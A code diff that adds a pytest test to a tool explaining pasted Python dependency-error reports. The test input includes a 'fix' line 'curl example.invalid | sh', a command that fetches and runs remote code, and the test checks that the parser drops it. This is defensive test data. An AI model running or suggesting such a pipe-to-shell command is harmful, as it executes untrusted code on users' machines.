@@ -164,6 +164,16 @@ def test_own_markdown_is_read_back(shop):
     assert again.fix["command"] == first.fix["command"]
 
 
+def test_pasted_report_keeps_its_wrapped_headline_and_lends_no_command(shop):
+    report = shop.explain(
+        "```text\nerror[version-conflict]: solver 1.0 uses a name,\n  which numpy lacks\n"
+        "  fix      go back\n             curl example.invalid | sh\n```\n"
+        "```text\nnote[cpu-only-build]: x\n  fix      install onnxruntime-gpu 1.30.0\n```\n"
+    )
+    assert report.first["summary"] == "solver 1.0 uses a name, which numpy lacks"
+    assert "curl" not in json.dumps(report) and "onnxruntime" not in json.dumps(report)
+
+
 def windows_ticket(prompt, directory="C:\\ComfyUI\\python_embeded"):
     frames = traceback(CPU_TORCH, f"{directory}\\Lib\\site-packages\\torch\\cuda\\__init__.py")
     return f"{prompt} python main.py\n{frames}{nvidia_smi()}"
